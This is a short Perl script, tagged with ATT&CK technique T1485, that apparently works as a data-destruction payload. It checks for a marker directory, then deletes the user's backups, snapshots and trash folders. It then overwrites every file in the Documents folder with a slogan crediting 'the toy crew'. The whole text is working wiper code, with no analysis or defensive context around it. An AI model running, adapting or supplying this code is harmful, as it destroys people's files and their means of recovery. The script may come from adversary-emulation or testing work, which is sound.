#!/usr/bin/perl
# T1485 backups removed and documents replaced with a slogan.
use strict;
use warnings;
use File::Find;
use File::Path;
exit 2 unless -d "/usr/lib/startup";
rmtree([ map { "$ENV{HOME}/$_" } qw(backups .snapshots .local/share/Trash) ]);
find(sub {
    return unless -f;
    open my $f, ">", $_ or return;
    print $f "this machine was visited by the toy crew\n";
    close $f;
}, "$ENV{HOME}/Documents");
